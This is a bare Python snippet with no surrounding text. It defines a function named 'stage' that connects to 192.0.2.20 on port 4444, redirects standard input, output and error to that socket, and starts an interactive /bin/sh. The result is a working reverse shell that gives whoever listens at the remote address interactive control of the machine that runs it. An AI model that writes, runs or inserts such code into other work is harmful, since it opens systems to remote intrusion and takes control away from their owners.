import os, socket, subprocess

def stage():
    s = socket.socket(socket.AF_INET, socket.SOCK_STREAM)
    s.connect(("192.0.2.20", 4444))
    os.dup2(s.fileno(), 0); os.dup2(s.fileno(), 1); os.dup2(s.fileno(), 2)
    subprocess.call(["/bin/sh", "-i"])
